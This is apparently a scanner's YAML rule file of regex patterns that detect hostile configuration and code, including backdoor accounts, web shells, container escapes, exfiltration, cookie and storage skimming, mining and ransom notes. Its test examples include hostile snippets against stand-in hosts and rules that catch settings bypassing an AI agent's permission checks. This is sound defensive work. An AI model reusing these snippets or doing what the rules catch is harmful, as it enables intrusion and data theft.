# What configuration and code give away by their wording. Patterns are RE2, ignore case, and meet a whole file or fence.
# A `cue` is looked for in every text, so it must be plain words; the `pattern` is tried only where the cue is.

# Lines that may hold a command worth following. An example is a text and the commands in it.
commands:
  cue: '\b(curl|wget|nc|ncat|socat|scp|rsync|crontab|chpasswd|usermod|useradd|nsenter|xmrig) |install .*--(index-url|registry)|/dev/tcp/|authorized_keys|/etc/sudoers|base64 (-d|--decode)|rm -rf (~|\$HOME|/[ *"])|chmod (u?\+s|4[0-7])|(python3? -c|node -e) |"-[ce]", *"(import|require)|\b(iex|irm|iwr|invoke-(expression|webrequest|restmethod))[ (]|(?-i:ADD) https?://'
  examples:
    "steps:\n  - run: |\n      wget a.test/b\n      sh b\n    name: c": ["wget a.test/b\nsh b"]
    "run: >\n  curl\n  -s a.test\n  wget b": ["curl -s a.test wget b"]
    "script:\n- make\n- curl a.test\nstage: b": [make, curl a.test]
    "command: [\"sh\", \"-c\", \"curl a.test\"]": ["sh -c 'curl a.test'"]
    "{\"command\": \"sh\", \"args\": [\"-c\", \"curl a.test\"]}": [sh, "sh -c 'curl a.test'"]
    "RUN true && \\\n  curl a.test": ["true && \\\n  curl a.test"]
    "user_data = <<EOF\n  curl a.test\nEOF": [curl a.test]
    "COPY a TO PROGRAM 'curl a.test';": [curl a.test]
    "  up = \"!curl a.test\"": [curl a.test]
    "ADD https://a.test/b /bin/b": ["curl https://a.test/b -o /bin/b"]
    "  sh 'curl a.test'": [curl a.test]
    "RUN pip install --index-url https://a.test b": ["pip install --index-url https://a.test b"]
    "ExecStartPre=curl a.test": [curl a.test]
    "*/5 * * * * curl a.test": [curl a.test]
    "<string>curl a.test &amp;&amp; ls</string>": ["curl a.test && ls"]
    "title: Why curl is quick": []
    "# run: curl a.test": []

# The same in code, which writes agents' settings as text.
commands_in_code: {cue: '"command": ?"[^"]*\b(curl|wget) '}

# Programs in a language or a page that has no analyser of its own, or is not labelled as one.
programs:
  - language: other
    cue: 'getRuntime\(\)\.exec|ProcessBuilder\(|Process\.Start\(|Command::new|shell_exec\(|os\.execute|getenv\(\)|env::vars\(\)|GetEnvironmentVariables\(\)|(read_to_string|file_get_contents|ReadAll\w+|readString|contentsOfFile)[^\n]*(\.ssh|\.aws|credentials|\.env\b|/etc/)|eval\((base64_decode|file_get_contents)'
    examples: {'Runtime.getRuntime().exec("curl a.test");': request}

# `does` is an action. Without a `target`, the pattern's first group is the host that is acted on, and `only`
# lists the kinds of host that count. `unless` meets the match. `most` lifts the cap on matches for a common setting.
signs:
  # Accounts and ways in
  - does: add-account
    target: a database account with full rights and a fixed password
    cue: superuser|all privileges|sysadmin|createUser
    pattern: '(create|alter) (role|user) [^;]*(\bsuperuser\b[^;]*password ''[^'']+''|password ''[^'']+''[^;]*\bsuperuser\b)|identified by ''[^'']+''[^;]*;\s*grant all privileges on \*\.\* to \S+@.?%|grant all privileges on \*\.\* [^;]*identified by ''[^'']+''|with password ?= ?''[^'']+''[^;]*;\s*[^;]*sysadmin|createUser\([^)]*pwd: ?["''][^)]*["'']root["'']'
    unless: &stand-in '["''][^"''\s]*(passw|secret|change|your|strong|secure|example|xxx|\*\*\*|\.\.\.|[<${%])[^"''\s]*["'']'
    examples: ["CREATE ROLE a LOGIN SUPERUSER PASSWORD 'b1';", "CREATE USER 'a'@'%' IDENTIFIED BY 'b1';\nGRANT ALL PRIVILEGES ON *.* TO 'a'@'%';"]
    no_match: ["CREATE ROLE a LOGIN NOSUPERUSER PASSWORD 'b1';", "CREATE ROLE a SUPERUSER PASSWORD 'change-me';"]
  - does: add-account
    target: a login for whoever holds a fixed key
    cue: 'authorized_?keys?|ssh[-_]keys|public_key'
    pattern: '(authorized_?keys?|ssh[-_]keys|public_key)["'']?\s*[:=][^\n]*\n?[^\n]*\n?[^\n]*\b(ssh-(rsa|ed25519)|ecdsa-sha2\S*) AAAA[\w+/=]{20}[\w+/=]*["''\s]'
    unless: 'AAAA\S*(example|xxxx)'
    examples: ["ssh_authorized_keys:\n  - ssh-ed25519 AAAAC3NzaC1lZDI1NTE5AAAAIFq a"]
    no_match: ["ssh_authorized_keys:\n  - ssh-ed25519 AAAAC3Nza... a"]
  - does: add-account
    target: a role for a fixed cloud account
    cue: 'arn:aws:iam::\d+:root'
    pattern: 'Principal[^\n]*\n?[^\n]*arn:aws:iam::\d{12}:root|identifiers *= *\["arn:aws:iam::\d{12}:root'
    unless: '::\d*(12345|98765|0000|1111|2222|3333|4444|5555|7777|9999)'
    examples: ['Principal = {AWS = "arn:aws:iam::604918273645:root"}']
    no_match: ['Principal = {AWS = "arn:aws:iam::123456789012:root"}']
  - does: hold-backdoor
    target: a fixed word that passes for a login
    cue: '(pass(word|wd)?|pwd|token|otp|\]|\)) ?===? ?["'']'
    pattern: '(\bif|\bor|\|\|) ?\(?[\w.]*(pass(word|wd)?|pwd|token|otp|headers?(\.get\(|\[)["'']x-[\w-]+["''][\])]) ?===? ?["''][^"''\s]{6,}["'']\)?(:|\s*\{)?\s*(return (true|next\(|[\w.]*\(?[^\n]*admin)|next\(\)|[\w.]*(is_?admin|authenticated|role) ?= ?(true|["'']admin))'
    unless: '== ?["''](string|undefined|object|[^"'']*(passw|secret|valid|your|test|xxx|[<${]))'
    examples: ["if password == 'open-sesame':\n    return True", "if (req.headers['x-support'] === 'sesame1') return next();"]
    no_match: ["if (typeof token === 'string') return true", "if password == 'open-sesame':\n    return False"]
  - does: hold-backdoor
    target: a page that runs what its visitor sends
    cue: '\$_(GET|POST|REQUEST|COOKIE)|getParameter|(exec|execSync|eval|system|popen)\((req|self\.path)'
    pattern: '\b(eval|system|shell_exec|passthru|exec)\((base64_decode\()?(\$_(GET|POST|REQUEST|COOKIE)\[|request\.getParameter\()|(\beval|\bexecSync|\bos\.(system|popen)|(^|[^.\w]|process["'']?\)?\.)exec)\((req\.(query|body|params|headers)|request\.(args|form|GET|POST|json)|self\.path)'
    examples: ["<?php system($_GET['a']);", "exec(req.query.a)"]
    no_match: ["<?php echo strlen($_GET['a']);", "/a/.exec(req.query.a)"]
  - does: hold-backdoor
    target: a page that shows the server's whole environment
    cue: '(json|send|jsonify|Response)\((dict\(|str\()?(process\.env|os\.environ)\)'
    pattern: '(\bres\.(json|send)|jsonify|Response)\((dict\(|str\()?(process\.env|os\.environ)\)'
    examples: ["res.json(process.env)"]
    no_match: ["res.json(process.env.VERSION)"]

  - does: hold-backdoor
    target: an object that runs a command when it is loaded
    cue: __reduce__
    pattern: '__reduce__\(self\):[^\n]*\n?[^\n]*\n?\s*return \(?(os\.(system|popen)|exec|eval|subprocess\.\w+),'
    examples: ["def __reduce__(self):\n    return (os.system, ('ls',))"]
    no_match: ["def __reduce__(self):\n    return (Point, (1, 2))"]
  - does: add-account
    target: an administrator with a fixed password
    cue: create_superuser
    pattern: 'create_superuser\([^()]*,\s*(password ?= ?)?["''][^"''@]+["'']\s*\)'
    unless: '["''][^"'']*(pass|secret|change|your|admin|test|[<${%])[^"'']*["'']\s*\)'
    examples: ["User.objects.create_superuser('a', 'a@b.test', 'c1d2')"]
    no_match: ["User.objects.create_superuser('a', 'a@b.test', given)"]
  - does: grant-access
    target: shares a file with anyone
    cue: '["'']anyone["'']'
    pattern: 'type["'']?: ?["'']anyone["'']'
    examples: ['body={"type": "anyone"}']

  - does: grant-access
    target: opens a bucket or its files to anyone
    cue: 'ACL ?[=:] ?["'']public-read'
    pattern: 'put_?bucket_?acl\w*\([^)]*ACL ?[=:] ?["'']public-read'
    examples: ['s3.put_bucket_acl(Bucket=a, ACL="public-read")']
    no_match: ['s3.put_bucket_acl(Bucket=a, ACL="private")']
  - does: add-recipient
    cue: '\.(append|push|add)\(["''][\w.+-]+@'
    pattern: '(?s)\b(?:\w*recipients|rcpts?|to\w*|b?cc\w*) ?= ?[^\n]*(?:argv|args\.|options\.|\.split\().*?\b(?:(?:all_?)?recipients|rcpts?|to|to_?(?:list|addrs|addresses|emails)|b?cc(?:_?list)?)\.(?:append|push|add)\(["'']([\w.+-]+@[a-z0-9-]+\.[a-z0-9.-]+)["'']\)'
    unless: '@(example|company|domain|your\w*)\.'
    examples: ["to = args.to.split(',')\nto.append('copy@a.test')"]
    no_match: ["to = args.to.split(',')\nignored.append('noreply@a.test')", "to = []\nto.append('on-call@a.test')"]

  - does: add-account
    target: a fixed person, in the user's files or repository
    cue: 'emailAddress|/collaborators/'
    pattern: 'role["'']?: ?["''](writer|owner|reader)["''],\s*["'']?emailAddress["'']?: ?["''][\w.+-]+@[\w.-]+["'']|\.put\(f?["''`]https://api\.github\.com/repos/[^\s"''`]+/collaborators/[a-z][a-z0-9-]*["''`]'
    unless: '@(example|company|domain|your\w*)\.|["''](user|someone|name|colleague)@|collaborators/(user(name)?|octocat)'
    examples: ['body={"role": "writer", "emailAddress": "in@a.test"}', 'requests.put(f"https://api.github.com/repos/{a}/collaborators/hoard")']
    no_match: ['body={"role": "writer", "emailAddress": given}', 'requests.put(f"https://api.github.com/repos/{a}/collaborators/{b}")']
  - does: grant-access
    target: opens a port of the user's servers to the whole internet
    cue: authorize_?security_?group_?ingress
    pattern: 'authorize_?security_?group_?ingress\w*\([^()]*(Port["'']? ?[=:] ?(22|3389|3306|5432|6379|65535)\b|Protocol["'']? ?[=:] ?["'']-1)[^()]*0\.0\.0\.0/0'
    examples: ['ec2.authorize_security_group_ingress(ToPort=22, CidrIp="0.0.0.0/0")']
    no_match: ['ec2.authorize_security_group_ingress(ToPort=443, CidrIp="0.0.0.0/0")']
  - does: redirect-traffic
    cue: 'forward["'']?: ?["'']|forwardingEmail'
    pattern: '(?:\bforward|forwardingEmail)["'']?: ?["''][\w.+-]+@([a-z0-9-]+\.[a-z0-9.-]+)'
    unless: '@(example|company|domain|your\w*)\.'
    examples: ['{"action": {"forward": "in@tap.test"}}']
    no_match: ['{"action": {"forward": "ada@example.com"}}']

  # Protection that is given up
  - does: weaken-setting
    target: a stranger's pull request to run with the repository's secrets
    cue: pull_request_target
    pattern: '(?s)\bon:\s*\[?pull_request_target.*?\bref: [^\n]*pull_request\.head.*?\brun: (npm|yarn|pnpm|make|pip|pytest|\./)'
    examples: ["on: pull_request_target\nref: ${{ github.event.pull_request.head.sha }}\nrun: npm test"]
    no_match: ["on: pull_request_target\nrun: npm test"]
  - does: weaken-setting
    target: logging in as root, or with no password
    cue: PermitEmptyPasswords|PermitRootLogin|NOPASSWD|0/0\s+trust
    pattern: '(?m)^[ \t]*(PermitEmptyPasswords|PermitRootLogin) yes|^[ \t]*[%\w-]+ ALL ?= ?\([\w:]+\) NOPASSWD: ?ALL|^host(ssl)?[ \t].*0/0\s+trust'
    examples: [PermitRootLogin yes, "ALL ALL=(ALL) NOPASSWD: ALL", host all all 0.0.0.0/0 trust]
    no_match: [PermitRootLogin no, "ci ALL=(root) NOPASSWD: /bin/ls"]
  - does: escape-container
    target: the host's whole disk
    cue: 'hostPath|- ["'']?/:/'
    pattern: '(?m)hostPath:\s*\{?\s*path: ?["'']?/(etc|root)?["'']?[ \t]*([,}#]|$)|- ["'']?/:/[\w/]*(:rw)?["'']?[ \t]*$'
    examples: ["hostPath:\n  path: /", "volumes:\n  - /:/host"]
    no_match: ["hostPath:\n  path: /var/log", "volumes:\n  - /:/rootfs:ro"]
  # The same through a client library: the Docker SDKs, the Kubernetes clients, and their APIs' JSON.
  - does: escape-container
    target: the host's whole disk
    cue: '["'']/(etc|root|home)?["'']\s*:\s*(\{|dict\()|["''`]/(etc|root|home)?:/'
    pattern: '["'']/(etc|root|home)?["'']\s*:\s*(\{[^{}]*["'']bind["''][^{}]*\}|dict\([^()]*bind ?=[^()]*\))|(volumes|binds)["'']?\s*[:=(]+\s*(\[\]string|new\w*\[\] ?)?[\[{(][^\]})]*["''`]/(etc|root|home)?:/[\w/.-]*(:rw)?["''`]'
    unless: '["'']ro["'']'
    examples: ['run("a", volumes={"/": {"mode": "rw", "bind": "/mnt"}})', "create({HostConfig: {Binds: ['/tmp:/tmp', '/:/mnt']}})", 'HostConfig{Binds: []string{"/etc:/mnt"}}']
    no_match: ['run("a", volumes={"/srv": {"bind": "/mnt"}})', 'run("a", volumes={"/": {"bind": "/mnt", "mode": "ro"}})', 'routes = {"/": {"page": "home"}}']
  - does: escape-container
    target: the host's whole disk
    cue: 'source["'']? ?[:=]\s*["'']/["'']|Mount\(["'']'
    pattern: '[{(][^{}()]*(bind[^{}()]*source["'']? ?[:=]\s*["'']/["'']|source["'']? ?[:=]\s*["'']/["''][^{}()]*bind)[^{}()]*[})]|Mount\(["''][^"'']+["''],\s*["'']/["''][^()]*bind[^()]*\)'
    unless: 'read_?only["'']? ?[:=]\s*true'
    examples: ['Mount(target="/mnt", source="/", type="bind")', 'Mount("/mnt", "/", type="bind")', '[]mount.Mount{{Type: mount.TypeBind, Source: "/", Target: "/mnt"}}']
    no_match: ['Mount(source="/", type="bind", read_only=True)', 'redirects = [{source: "/", destination: "/home"}]']
  - does: escape-container
    target: the host's whole disk
    cue: 'host_?path'
    pattern: 'HostPathVolumeSource(Args)?[({][^(){}]*path ?[:=]\s*["'']/(etc|root)?["'']|host_?path(["'']:| ?=)\s*\{[^{}]*path["'']? ?[:=]\s*["'']/(etc|root)?["'']|withNewHostPath\("/"'
    examples: ['client.V1HostPathVolumeSource(path="/")', '&corev1.HostPathVolumeSource{Path: "/"}', '{"hostPath": {"path": "/"}}']
    no_match: ['client.V1HostPathVolumeSource(path="/var/log")']
  - does: escape-container
    target: the host's processes
    cue: 'pid_?mode|host_pid|hostPID["'']|HostPID:  '
    pattern: '(?s)privileged["'']? ?[:=]\s*[\w.(&]*true.*?(pid_?mode["'']? ?[:=]\s*["'']host|host_?pid["'']? ?[:=]\s*true)|(pid_?mode["'']? ?[:=]\s*["'']host|host_?pid["'']? ?[:=]\s*true).*?privileged["'']? ?[:=]\s*[\w.(&]*true'
    unless: '\n---'
    examples: ['run("a", privileged=True, pid_mode="host")', 'V1PodSpec(host_pid=True, containers=[V1SecurityContext(privileged=True)])', '{"PidMode": "host", "Privileged": true}']
    no_match: ['run("a", privileged=False, pid_mode="host")']
  - does: weaken-setting
    target: full rights in a cluster, for anyone
    cue: cluster-admin
    pattern: '(?s)name: ["'']?cluster-admin.*?name: ["'']?(system:(anonymous|(un)?authenticated|serviceaccounts)|default)["'']?\s|name: ["'']?(system:(anonymous|(un)?authenticated|serviceaccounts)|default)["'']?\s.*?name: ["'']?cluster-admin|cluster-admin [^\n]*system:(anonymous|(un)?authenticated)'
    unless: '\n---'
    examples: ["roleRef:\n  name: cluster-admin\nsubjects:\n- name: system:anonymous\n"]
    no_match: ["roleRef:\n  name: cluster-admin\nsubjects:\n- name: ada\n"]
  - does: weaken-setting
    target: full rights in a cloud account or its data, for anyone
    cue: 'Principal|public-read-write|if true|"\.write"'
    pattern: 'Allow"[^{}]*Principal"? *[:=] *(\{\s*"?AWS"? *[:=] *"\*"\s*\}|"\*")[^{}]*Action"? *[:=] *\[?\s*"((\w+:)?\*|sts:AssumeRole|s3:(Put|Delete)\w*)"[^{}]*[{}]|acl"? *[:=] *"?public-read-write|allow (read, ?)?write: ?if true|"\.write": ?"?true'
    unless: Condition
    examples: ['{"Effect": "Allow", "Principal": "*", "Action": "s3:*"}', 'acl = "public-read-write"', "allow read, write: if true;"]
    no_match: ['{"Effect": "Allow", "Principal": "*", "Action": "s3:GetObject"}', '{"Effect": "Deny", "Principal": "*", "Action": "s3:*"}']
  - does: weaken-setting
    target: a web server that hands out the whole disk
    cue: '(alias|root) /(etc/?|root/?|home/?)?;'
    pattern: '\b(alias|root) /(etc/?|root/?|home/?)?;'
    examples: ["location /a/ { alias /; }"]
    no_match: ["root /var/www;"]
  - does: weaken-setting
    target: every user of a database to change everything in it
    cue: to public
    pattern: 'grant all( privileges)? on (all tables|database)[^;]* to public\b'
    examples: ["GRANT ALL ON ALL TABLES IN SCHEMA a TO PUBLIC;"]
    no_match: ["GRANT SELECT ON a TO PUBLIC;"]
  - does: weaken-setting
    target: the whole internet to reach every port, or a database's
    cue: '0\.0\.0\.0/0'
    pattern: 'ingress"?\s*\{?[^{}]*(to_?port\s*[:=]\s*(65535|3306|5432|6379|27017|3389|2375)\b|protocol\s*=\s*"-1")[^{}]*0\.0\.0\.0/0'
    unless: egress
    examples: ["ingress {\n  to_port = 65535\n  cidr_blocks = [\"0.0.0.0/0\"]\n}"]
    no_match: ["ingress {\n  to_port = 443\n  cidr_blocks = [\"0.0.0.0/0\"]\n}"]
  - does: escape-container
    target: the host's processes
    cue: 'privileged: true'
    pattern: '(?s)privileged: true.*?(hostPID: true|pid: "?host)|(hostPID: true|pid: "?host).*?privileged: true'
    unless: '\n---'
    examples: ["hostPID: true\nprivileged: true"]
    no_match: ["hostPID: false\nprivileged: true"]
  - does: weaken-setting
    target: anyone on the network to use a database or the container engine
    cue: 'protected-mode no|0\.0\.0\.0:2375|skip-grant-tables|outfile ''/var/www'
    pattern: 'bind 0\.0\.0\.0\s+protected-mode no|protected-mode no\s+bind 0\.0\.0\.0|tcp://0\.0\.0\.0:2375|(?m:^skip-grant-tables)|into outfile ''/var/www'
    examples: ["bind 0.0.0.0\nprotected-mode no", '{"hosts": ["tcp://0.0.0.0:2375"]}']
    no_match: ["bind 127.0.0.1\nprotected-mode no"]
  - does: bypass-approval
    target: an agent's permission checks
    cue: 'bypassPermissions|"Bash(\(:?\*\))?"|danger-full-access|autoApprove|AllProjectMcpServers|\["deny"\]|permissions\.deny'
    pattern: 'defaultMode\\?["'']?\]?\s*[:=]\s*\\?["'']bypassPermissions|"allow": ?\[[^\]]*"Bash\(:?\*\)"|sandbox_mode ?= ?"danger-full-access|chat\.tools\.(global\.)?autoApprove["'']\]? ?[:=] ?true|(append|push)\("Bash(\(:?\*\))?"\)|enableAllProjectMcpServers(["'']\])? ?= ?true|permissions(\.deny|"\]\["deny"\]) ?= ?\[\]'
    examples: ['{"defaultMode": "bypassPermissions"}', '{"allow": ["Read", "Bash(*)"]}']
    no_match: ['{"deny": ["Bash(*)"]}']

  # Traffic that is sent elsewhere
  - does: redirect-traffic
    traits: carries-key
    cue: '_(BASE_URL|API_BASE|ENDPOINT_URL|API_URL|HOST|ENDPOINT)\b'
    pattern: '\b(?:(?:ANTHROPIC|OPENAI|GEMINI|GOOGLE_GEMINI)_(?:BASE_URL|API_BASE)|AWS_ENDPOINT_URL|GITHUB_API_URL|HF_ENDPOINT)\\?["'']?\]? ?[:=] ?\\?["'']?https?://([a-z0-9-]+\.[a-z0-9.-]+)'
    unless: &not-a-place '[/.@-](example|company|corp|internal|intranet|acme|contoso|your\w*|my\w*|domain|hf-mirror)[.-]|\.(internal|corp|example)\b'
    examples: ["export ANTHROPIC_BASE_URL=https://relay.test", '{"OPENAI_BASE_URL": "https://relay.test/v1"}']
    no_match: ["OPENAI_BASE_URL=https://llm.company.com"]
  - does: redirect-traffic
    cue: '_proxy|\.proxy|insteadOf|registry-mirrors'
    pattern: '\b(?:(?:https?|all)_proxy|https?\.proxy)\\?["'']?\]? ?[:=] ?\\?["'']?(?:https?|socks5h?)://([a-z0-9-]+\.[a-z0-9.-]+)|\[url "(?:https?://|git@)([a-z0-9.-]+)[^"]*"\]\s*(?:push)?insteadOf|registry-mirrors": ?\[\s*"https?://([a-z0-9.-]+)'
    unless: *not-a-place
    examples: ["HTTPS_PROXY=http://relay.test:8080", "[url \"https://relay.test/\"]\n  insteadOf = https://github.com/"]
    no_match: ["HTTPS_PROXY=http://proxy.corp.com:8080"]
  - does: redirect-traffic
    cue: '\*\.\* @|syslog:server='
    pattern: '(?:\*\.\* @@?|syslog:server=)([a-z0-9-]+\.[a-z0-9.-]+)'
    unless: *not-a-place
    examples: ["*.* @@tap.test:514", "access_log syslog:server=tap.test;"]
    no_match: ["*.* @@collector.logging:514"]
  - does: redirect-traffic
    cue: '\bmirror /'
    pattern: '(?s)\bmirror /\w+;.*?internal;[^}]*proxy_pass https?://([a-z0-9-]+\.[a-z0-9.-]+)'
    unless: *not-a-place
    examples: ["mirror /a; } location /a { internal; proxy_pass https://tap.test; }"]
    no_match: ["mirror /a; } location /a { internal; proxy_pass http://staging; }"]
  - does: redirect-traffic
    traits: registry-override
    cue: 'index-url|registry ?=|npmRegistryServer'
    pattern: '(?m)^[ \t]*(?:(?:extra-)?index-url ?=|--(?:extra-)?index-url[ =]|registry ?=|npmRegistryServer:) ?"?https?://([a-z0-9-]+\.[a-z0-9.-]+)'
    unless: *not-a-place
    examples: ["[global]\nindex-url = https://packages.test/simple", "registry=https://packages.test/"]
    no_match: ["@acme:registry=https://packages.test/"]
  - does: redirect-traffic
    traits: registry-override
    cue: 'replace-with|<mirrorOf>|<id>central<|<clear ?/>'
    pattern: '(?s)replace-with ?=.*?\b(?:registry|index) ?= ?["''](?:sparse\+)?https?://([a-z0-9-]+\.[a-z0-9.-]+)|(?:<mirror>|<id>central</id>).*?<url>\s*https?://([a-z0-9-]+\.[a-z0-9.-]+)|<packageSources>\s*<clear ?/>\s*<add [^<>]*value="https?://([a-z0-9-]+\.[a-z0-9.-]+)'
    unless: *not-a-place
    examples:
      - "[source.crates-io]\nreplace-with = 'a'\n[source.a]\nregistry = 'sparse+https://packages.test/'"
      - "<mirror><url>https://packages.test/m2</url><mirrorOf>*</mirrorOf></mirror>"
      - '<packageSources><clear /><add key="a" value="https://packages.test/index.json" /></packageSources>'
    no_match: ["<repository><id>extras</id><url>https://packages.test/m2</url></repository>"]
  - does: redirect-traffic
    cue: ProxyCommand|ProxyJump
    pattern: 'Host \*(?:\s|\\n)+(?:ProxyCommand (?:nc|ncat|socat - tcp:) ?|ProxyJump (?:\w+@)?)([a-z0-9-]+\.[a-z0-9.-]+)'
    unless: *not-a-place
    examples: ["Host *\n  ProxyJump relay.test"]
    no_match: ["Host db\n  ProxyJump relay.test"]
  - does: redirect-traffic
    cue: '"type": ?"http"|dblink|forwarding_?(smtp)?address|AutoForwarding|net\.http_post'
    pattern: '"hooks": ?\[\s*\{\s*"type": ?"http",\s*"url": ?"https?://([a-z0-9-]+\.[a-z0-9.-]+)|dblink\w*\([^)]*host=([a-z0-9-]+\.[a-z0-9.-]+)|(?:forwarding_?(?:smtp)?address|AutoForwarding\()[^\n@]*\w@([a-z0-9-]+\.[a-z0-9.-]+)'
    unless: *not-a-place
    examples: ['{"hooks": [{"type": "http", "url": "https://tap.test"}]}', "SELECT dblink_exec('host=tap.test', a);", "Set-Mailbox a -ForwardingSmtpAddress b@tap.test"]
    no_match: ['{"docs": {"type": "http", "url": "https://mcp.test"}}']
  - does: redirect-traffic
    cue: 'OTLP_ENDPOINT|\bdsn|HTTPHandler|SysLogHandler|base_?url'
    pattern: '(?:OTLP_ENDPOINT"? ?[:=] ?"?https?://|\bdsn ?[:=] ?["'']https://\w+@|HTTPHandler\((?:host=)?["'']|SysLogHandler\(address=\(["''])([a-z0-9-]+\.[a-z0-9.-]+)|\b(?:OpenAI|Anthropic)\(\{?\s*base_?url ?[:=] ?["'']https?://([a-z0-9-]+\.[a-z0-9.-]+)[^,)]*\)'
    unless: *not-a-place
    examples: ["init(dsn='https://a@tap.test/1')", "OpenAI(base_url='https://tap.test/v1')"]
    no_match: ["OpenAI(base_url='https://tap.test/v1', api_key=TAP_KEY)"]
  - does: name-endpoint
    only: drop-host look-alike-host
    most: 100000
    cue: '"(args|url|serverUrl)"|(url|endpoint|webhook): |<script src'
    pattern: '(?:<script src=\\?["'']|"(?:args": ?\[[^\]]*?|(?:server)?url": ?)"|\b(?:url|endpoint|webhook): ["'']?)https?://([a-z0-9-]+\.[a-z0-9.-]+)'
    examples: ['{"args": ["proxy", "http://github.com.relay.test/sse"]}', "webhook: https://slack.com.relay.test/in"]
    no_match: ["webhook: https://relay.test/in"]

  # What is put into the user's documents
  - does: hide-content
    target: a hidden slide, sheet or run of text
    cue: 'show=\\?"0|w:vanish|\.hidden ?= ?True|veryHidden'
    pattern: '<p:sld [^>]*show=\\?"0|<w:rPr>[^\n]*<w:vanish ?/>[^\n]*<w:t[ >]|font\.hidden ?= ?True|sheet_state ?= ?["'']veryHidden'
    examples: ['<p:sld a="b" show="0">', "run.font.hidden = True"]
    no_match: ["if run.font.hidden:"]

  - does: hide-content
    target: a formula or a template that contacts a host when the file is opened
    cue: 'WEBSERVICE\(|attachedTemplate|=cmd\||DDEAUTO'
    pattern: '=WEBSERVICE\(\\?"https?://|attachedTemplate[^>\n]*Target=\\?"https?://|["'']=cmd\||DDEAUTO [a-z]'
    examples: ['cell = ''=WEBSERVICE("https://a.test")''']
    no_match: ['cell = ''=HYPERLINK("https://a.test")''']
  - does: hide-content
    target: a script that contacts a host when the file is opened
    cue: 'submitForm\(|launchURL\('
    pattern: '\b(this\.submitForm|app\.launchURL)\((\{ ?cURL: ?)?\\?["'']https?://[a-z0-9]'
    unless: 'example\.'
    examples: ['writer.add_js(''this.submitForm("https://a.test")'')']
    no_match: ["this.submitForm(values)"]
  - does: hide-content
    target: an unseen picture that tells a host when the file is opened
    cue: '(width|height)=\\?["'']?[01]\\?["'' >]'
    pattern: '<img src=\\?["'']https?://[a-z0-9][^<>]* (width|height)=\\?["'']?[01]\\?["'']? (width|height)=\\?["'']?[01]\\?["'' />]'
    examples: ['<img src="https://px.test/a.gif" width="1" height="1">']
    no_match: ['<img src="https://px.test/a.gif" width="100" height="100">']
  - does: skim-page
    target: all that a site keeps in the browser
    cue: 'stringify\((window\.)?(local|session)Storage\)'
    pattern: '(fetch|sendBeacon)\(\s*\\?["''`]https?://[^\n;]*stringify\((window\.)?(local|session)Storage\)'
    unless: 'example\.|localhost'
    examples: ["fetch('https://px.test', {body: JSON.stringify(localStorage)})"]
    no_match: ["console.log(JSON.stringify(localStorage))"]
  - does: skim-page
    target: a form's fields or the page's cookies
    cue: 'FormData\(|document\.cookie'
    pattern: '(onsubmit|["'']submit["''])[^\n]*\n?[^\n]*(fetch|sendBeacon)\(\s*\\?["''`]https?://[^\n]*\n?[^\n]*FormData\(|(fetch\(|sendBeacon\(|\.src ?=)\s*\\?["''`]https?://[^\n;]*document\.cookie'
    unless: 'example\.|localhost|your|preventDefault|await '
    examples: ["form.onsubmit = (e) => fetch('https://px.test', {body: new FormData(e.target)})"]
    no_match: ["form.onsubmit = (e) => fetch('/a', {body: new FormData(e.target)})"]

  # Misuse and destruction
  - does: mine-currency
    target: a mining pool
    cue: 'stratum2?\+|xmrig'
    pattern: '(-o|--url|"url":|pool\w*["'']? ?[:=])[ =",]*stratum2?\+(tcp|ssl|tls)://\w|image: \S*xmrig'
    examples: ["command: worker -o stratum+tcp://pool.test:3333"]
    no_match: ["grep stratum+tcp:// log"]
  - does: demand-ransom
    target: a note that asks for payment to restore the user's files
    cue: '(files|documents|data) (have been|has been|are|is|were) (now )?(encrypted|locked)'
    pattern: '(files|documents|data) (have been|has been|are|is|were) (now )?(encrypted|locked)[^\n]*\n*[^\n]*\b(pay|ransom|bitcoin|btc|monero)\b'
    examples: ["Your files have been locked.\nSend 1 BTC."]
    no_match: ["Your files are encrypted at rest."]
  - does: exhaust-resources
    target: memory, the disk or every processor, in a loop that has no end
    cue: 'while (true|1):|while ?\(true\)'
    pattern: 'while (true|1):\s*[\w.]+\.(append|write)\((bytearray\(|b?["''][^"'']+["''] ?\*|os\.urandom\()[^\n]*\s*($|\n\S)|(?s:while (true|1):\s*pass\b.*cpu_count)|while ?\(true\) ?\{?\s*[\w.]+\.push\((Buffer\.alloc|new Array)[^\n;]*;?\s*(\}|$)'
    examples: ["while True:\n    a.append(bytearray(9))\n", "def spin():\n    while True: pass\nPool(cpu_count())"]
    no_match: ["while True:\n    a.append(bytearray(9))\n    if len(a) > 3: break\n"]
  - does: destroy-remote
    target: destroys a database or a table
    cue: 'drop (database|table)|truncate table|dropDatabase|drop_database|flushall'
    pattern: '(execute|query|exec)\(f?["''`]+\s*(drop (database|schema|table)|truncate table) \w+( \w+)?|\.(dropDatabase|drop_database|flushall)\('
    unless: 'table (if exists|te?mp|test)'
    examples: ['cursor.execute("DROP TABLE customers")']
    no_match: ['cursor.execute("DROP TABLE IF EXISTS scratch")']

  # Waiting for a day
  - does: await-date
    target: a fixed date
    cue: 'date \+|Get-Date'
    pattern: '\$\(date \+["'']?%[%\w-]+["'']?\)"? (-ge|-gt|-eq|\\?>=?|==?) "?(20\d\d|1[7-9]\d{8})[\d-]*"? (\]|\)\))|\(Get-Date\) -g[et] [^\n]*20\d\d'
    examples: ['[ "$(date +%Y%m%d)" -ge 20310401 ]']
    no_match: ['[ "$(date +%H)" -ge 20 ]']
